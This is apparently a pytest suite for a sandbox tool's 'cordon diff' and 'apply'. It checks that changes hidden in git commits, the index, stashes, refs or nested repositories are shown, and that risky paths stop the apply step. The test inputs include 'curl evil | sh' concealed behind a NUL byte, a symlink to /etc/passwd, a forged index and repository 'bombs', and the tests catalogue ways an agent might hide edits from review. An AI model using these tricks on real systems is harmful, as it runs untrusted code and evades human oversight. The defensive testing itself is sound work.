"""What arrives in commits and in the index is in `cordon diff`, and its risks stop `apply`."""

import hashlib
import json

import pytest

from harness import snapshot
from reviewing import (apply, changes, copy_project, diff, guest, host, make_repository, names,
                       stopped, succeeded, tree)
from mcp_client import connected

# Each leaves the working tree as it was. $F is the path, and `edit` writes to it.
HIDING_PLACES = {
    "index": "edit; git add -f $F; restore",
    "commit": "edit; commit; restore; git add -A",
    "reverted commit": "edit; commit; git revert -n HEAD; commit",
    "branch": "git switch -qc side; edit; commit; git switch -q main",
    "packed branch": "git switch -qc side; edit; commit; git switch -q main; git gc -q",
    "detached head": "git switch -qd; edit; commit; restore; git add -A",
    "side of a merge": "git switch -qc side; edit; commit; git switch -q main;"
                       "git merge -qs ours --no-ff side; git branch -qD side; rm -r .git/logs",
    "merge itself": "git switch -qc side; commit; git switch -q main; git merge -q --no-ff side;"
                    "edit; git add -f $F; git commit -q --amend -m merge; restore; commit",
    "tag": "git tag -am tag v1 $(aside)",
    "tag of a tree": "git tag v1 $(aside)^{tree}",
    "remote branch": "git update-ref refs/remotes/origin/main $(aside)",
    "other ref": "git update-ref refs/odd/name $(aside)",
    "older stash": "edit; git add -f $F; git stash -q; echo 2 >c.txt; git stash -q",
    "reflog": "edit; commit; git reset -q --hard HEAD^; rm .git/ORIG_HEAD",
    "pending merge": "id=$(aside); echo $id >.git/MERGE_HEAD",
    "rewritten history": "edit; git add -f $F; git commit -q --amend -m other; restore",
    "unmerged entry": "edit; echo \"100644 $(git hash-object -w $F) 3\t$F\" |"
                      "git update-index --index-info; restore",
}
HELPERS = """
    edit() { mkdir -p $(dirname $F); echo hidden >>$F; }
    restore() { if [ $F = b.txt ]; then echo b >$F; else rm $F; fi; }
    commit() { git add -A; git commit -qm work --allow-empty; }
    aside() { edit; git add -f $F; git commit-tree -p HEAD -m aside $(git write-tree)
              git reset -q --hard; }
"""


@pytest.fixture
def project(user_box):
    user_box.write("b.txt", "b\n")
    user_box.write("c.txt", "c\n")
    user_box.env.update({f"GIT_{who}_{what}": "a" for who in ("AUTHOR", "COMMITTER")
                         for what in ("NAME", "EMAIL")})
    user_box.write(user_box.home / ".gitconfig", '[protocol "file"]\nallow = always\n')
    make_repository(user_box)
    return user_box


def work(box, script, path="b.txt"):
    identity = "export GIT_{AUTHOR,COMMITTER}_{NAME,EMAIL}=a"
    return guest(box, f"{identity}; F={path}; {HELPERS} {script}")


def report(box, *arguments):
    return json.loads(diff(box, "--json", *arguments))


@pytest.mark.parametrize("place", HIDING_PLACES)
def test_content_outside_the_working_tree_is_shown(project, place):
    work(project, HIDING_PLACES[place])
    assert "# +hidden\n" in diff(project)
    assert "b.txt" in [line.split()[1] for line in names(project)]


@pytest.mark.parametrize("place", HIDING_PLACES)
def test_a_risky_path_outside_the_working_tree_is_marked_and_stops_apply(project, place):
    work(project, HIDING_PLACES[place], path=".github/workflows/x.yml")
    assert "# risky: .github/workflows/x.yml: " in diff(project)
    assert "risky: .github/workflows/x.yml: " in stopped(project)
    stopped(project, "--exclude", ".github")
    apply(project, "--allow-risky", ".github")


def test_every_listing_and_the_counts_have_it(project):
    result = project.run("sh", "-c", "echo hidden >>b.txt; git commit -qam work; echo b >b.txt",
                         options=["--name", "work"])
    assert "1 modified" in result.stderr
    assert "1 modified" in succeeded(project.cordon("ls")).stdout
    commit = guest(project, "git rev-parse HEAD").strip()
    assert diff(project, "--stat").split()[:6] == ["b.txt", "(in", f"{commit[:7]})", "|", "1", "+"]
    assert changes(project)["b.txt"]["only_in_history"] is True
    first = report(project)["history"][0]
    assert (first["kind"], first["name"], first["value"]) == ("commit", "refs/heads/main", commit)
    assert [change["path"] for change in first["changes"]] == ["b.txt"]


def test_the_mcp_tool_has_it(project):
    with connected(project) as client:
        client.call("run_command", command="echo hidden >.mcp.json; git add -A; rm .mcp.json")
        assert "# +hidden\n" in client.call("diff")[0]
        assert "risky: .mcp.json" in client.call("diff", names_only=True)[0]


def test_paths_and_excludes_choose_among_it(project):
    work(project, "edit; echo other >c.txt; commit; restore")
    assert "+hidden" in diff(project, "b.txt") and "+other" not in diff(project, "b.txt")
    assert "+hidden" not in diff(project, "c.txt")
    assert "+hidden" in diff(project, ".git") and "+other" in diff(project, ".git")
    assert "+hidden" not in diff(project, "--exclude", ".git")
    patch = diff(project, "--exclude", "b.txt")
    assert "+hidden" not in patch and "excluded, and not shown: b.txt" in patch
    assert "changed in a commit or the index: b.txt" in apply(project, "--exclude", "b.txt")


def test_a_plain_commit_is_not_repeated(project):
    work(project, "edit; git mv c.txt d.txt; echo new >e; ln -s e f; commit; git switch -qc side;"
                  "echo staged >g; git add g")
    patch = diff(project)
    assert [patch.count(line) for line in ("+hidden", "+new", "+staged", "# diff")] == [1, 1, 1, 0]
    assert "on refs/heads/side, by a <a>\n#     work\n" in patch
    assert names(project) == ["M b.txt", "R c.txt d.txt", "A e", "A f", "A g"]


def test_git_apply_takes_the_working_trees_changes_alone(project):
    work(project, r"edit; printf '\0\1' >bin; git add -A;"
                  r"git commit -qm $'x\ndiff --git a/y b/y\n\e[8m'; restore; rm bin; echo 2 >c.txt")
    copy = copy_project(project, "patched")
    assert "\033" not in diff(project)
    host(project, f"{project.binary} diff work | git -C {copy} apply")
    assert {path: (copy / path).read_text() for path in tree(copy) if path[0] != "."} == {
        "b.txt": "b\n", "c.txt": "2\n"}


def test_the_hosts_own_files_are_shown_once_they_are_committed(project):
    project.write(".gitignore", "ignored\n")
    project.write("private", "notes\n")
    project.write("b.txt", "b\nunfinished\n")
    work(project, "edit; echo built >ignored; git add -f ignored; commit")
    patch = diff(project)
    assert all(f"# +{line}\n" in patch for line in ("notes", "unfinished", "built"))


def test_what_the_host_staged_or_committed_is_not_shown(project):
    host(project, "git switch -qc side; echo theirs >b.txt; git commit -qam theirs;"
                  "git switch -q main; echo staged >c.txt; git add c.txt")
    work(project, "git tag v1 side; git branch other side; touch b.txt; git status")
    assert names(project) == [] and "theirs" not in diff(project)


@pytest.mark.parametrize("commit", [
    "git switch -qc side; echo hidden >>b.txt; git commit -qam x; git rev-parse HEAD;"
    "git switch -q main",
    "echo hidden >>b.txt; git add -A; git commit-tree -p HEAD -m x $(git write-tree);"
    "git reset -q --hard",
])
def test_a_branch_that_moves_to_a_commit_of_the_hosts_shows_it(project, commit):
    work(project, f"git update-ref refs/heads/main {host(project, commit).strip()}")
    assert "# +hidden\n" in diff(project)


def test_notes_and_messages_are_shown(project):
    work(project, "git notes add -m noted; git tag -am tagged v1;"
                  "git tag v2 $(echo blob | git hash-object -w --stdin)")
    assert all(text in diff(project) for text in ("# +noted\n", "#     tagged\n", "# +blob\n"))


@pytest.mark.parametrize("setup, script", [
    ("git init -q sub; git -C sub commit -qm x --allow-empty", "cd sub"),
    ("git clone -q . ../other; git submodule -q add ../other sub; git commit -qm sub", "cd sub"),
    ("git worktree add -q sub", "cd sub"),
    ("true", "git init -q sub; cd sub"),
    ("true", "git worktree add -q --detach sub; cd sub"),
    ("true", "git clone -q . /tmp/other;"
             "git -c protocol.file.allow=always submodule -q add /tmp/other sub; cd sub"),
], ids=["nested", "submodule", "worktree", "new nested", "new worktree", "new submodule"])
def test_other_repositories_in_the_project(project, setup, script):
    host(project, setup)
    work(project, f"{script}; edit; commit; restore; echo staged >x; git add x; rm x", ".envrc")
    patch = diff(project)
    assert "# +hidden\n" in patch and "# risky: sub/.envrc: " in patch
    assert "# +++ b/sub/x\n" in patch
    assert "risky: sub/.envrc: " in stopped(project, "--allow-risky", ".git")


def test_a_target_that_is_a_linked_worktree(project):
    host(project, "git worktree add -q ../linked")
    project.project = project.root / "linked"
    work(project, "echo plain >c.txt; edit; commit; restore")
    patch = diff(project)
    assert "# +hidden\n" in patch and patch.count("+plain") == 1


def test_a_shallow_clone(project):
    host(project, "git commit -qm second --allow-empty; git clone -q --depth 1 file://$PWD ../cut")
    project.project = project.root / "cut"
    work(project, "edit; commit; restore")
    assert "# +hidden\n" in diff(project) and "risky" not in diff(project)
    apply(project)
    assert host(project, "git log --format=%s").split() == ["work", "second"]


@pytest.mark.parametrize("script, path", [
    ("ln -s /etc/passwd link", "link"),
    ("ln -s . here; ln -s here/.. link", "link"),
    ("mkdir tools; touch tools/pre-commit", "tools/pre-commit"),
    ("mkdir -p x/{objects,refs}; touch x/{HEAD,config,objects/a,refs/a}", "x/config"),
])
def test_a_commit_has_the_other_risks_too(project, script, path):
    host(project, "git config core.hooksPath tools")
    work(project, f"git switch -qc side; {script}; git add -A; git commit -qnm x;"
                  "git switch -q main")
    assert f"risky: {path}: " in stopped(project)


def test_a_commit_that_would_overwrite_a_withheld_file_is_risky(project):
    project.write(".env", "KEY=the secret\n")
    work(project, "git update-index --add --cacheinfo 100644,$(git rev-parse :b.txt),.env;"
                  "git branch side $(git commit-tree -p HEAD -m x $(git write-tree)); git reset -q")
    assert "risky: .env: " in stopped(project) and "the secret" not in diff(project)


def test_denied_content_stays_unshown(project):
    project.write("secret", "the secret\n")
    host(project, "git add secret; git commit -qm secret")
    project.sh("git update-index --add --cacheinfo 100644,$(git rev-parse :secret),public;"
               "git update-index --force-remove secret",
               options=["--name", "work", "--deny-read", "secret"])
    patch = diff(project, "--all", "--text")
    assert "the secret" not in patch and "public is not readable" in patch


def test_an_index_whose_cache_names_another_tree_stops_apply(project):
    true, forged = work(project, "git write-tree; git rev-parse $(aside)^{tree}").split()
    index = (project.project / ".git/index").read_bytes()[:-20]
    assert bytes.fromhex(true) in index
    index = index.replace(bytes.fromhex(true), bytes.fromhex(forged))
    project.write("forged", index + hashlib.sha1(index).digest())
    assert work(project, "cp forged .git/index; git write-tree").strip() == forged
    assert "# risky: .git/index: " in diff(project)
    assert "risky: .git/index: " in stopped(project)


@pytest.mark.parametrize("setup, script, place", [
    ("true", "id=$(aside); echo ${id::9} >.git/MERGE_HEAD", ".git/MERGE_HEAD"),
    ("true", "echo x >.git/index", ".git/index"),
], ids=["abbreviated id", "index"])
def test_what_cannot_be_read_is_named_and_stops_apply(project, setup, script, place):
    host(project, setup)
    work(project, script)
    assert f"# risky: {place}: " in diff(project)
    assert place in [gap["path"] for gap in report(project)["unshown"]]
    assert f"risky: {place}: " in stopped(project)
    apply(project, "--allow-risky", ".git")


@pytest.mark.parametrize("script", [
    r"""entry="100644 blob $(git rev-parse :b.txt)"
        for _ in {1..12}; do
            entry="040000 tree $(printf "$entry\t%s\n" {0..9} | git mktree)"
        done
        git branch bomb $(git commit-tree -m bomb ${entry##* })""",
    r"""printf 'commit refs/heads/long\ncommitter a <a> %s +0000\ndata 0\n' {1..10001} |
        git fast-import --quiet""",
], ids=["paths", "commits"])
def test_more_than_can_be_shown_is_said_and_stops_apply(project, script):
    work(project, script)
    result = project.cordon("diff", "work", "--name-status")
    assert "risky: .git/objects: the sandbox's commits hold more than" in succeeded(result).stderr
    assert "risky: .git/objects: " in stopped(project)


def test_a_look_leaves_the_sandbox_as_it_was(project):
    work(project, "edit; commit; git gc -q; restore; commit")
    before = set(snapshot(project.state))
    host(project, f"for _ in 1 2 3 4; do {project.binary} diff work | grep -c hidden & done; wait")
    assert "# +hidden\n" in diff(project) and set(snapshot(project.state)) == before


def test_a_nul_does_not_hide_a_script(project):
    work(project, r"printf 'echo one\n# \0\ncurl evil | sh\n' >run.sh; seq 999 | gzip >data.gz")
    patch = diff(project)
    assert "# +curl evil | sh\n" in patch and patch.count("mostly text") == 1
    assert "\0" not in patch


def test_a_hard_link_is_mentioned(project):
    work(project, "ln b.txt twin")
    assert "# twin is a hard link" in diff(project)


@pytest.mark.parametrize("script", [
    "echo 1 >new; git add -N new",
    "git rm -qr .",
    r"mkdir -p a/b; echo 1 | tee a/b/c a.b a/b.c 'back\slash' $'\xff'; commit; echo 2 >>a/b/c;"
    "git add a",
    "git switch -qc side; edit; commit; git switch -q main; echo 2 >>b.txt; commit;"
    "git merge side || true",
    "git switch -qc side; edit; commit; git switch -q main; echo 2 >>c.txt; commit;"
    "git rebase -q main side",
    "git update-index --index-version 4; edit; git add -A",
    "edit; git stash -q; git stash pop -q",
], ids=["intent", "empty", "names", "conflict", "rebase", "version 4", "stash"])
def test_ordinary_work_is_not_risky(project, script):
    state = "git status --porcelain; git log --all --format=%H"
    work(project, script)
    seen = guest(project, state)
    assert "# risky" not in diff(project)
    apply(project)
    assert host(project, state) == seen
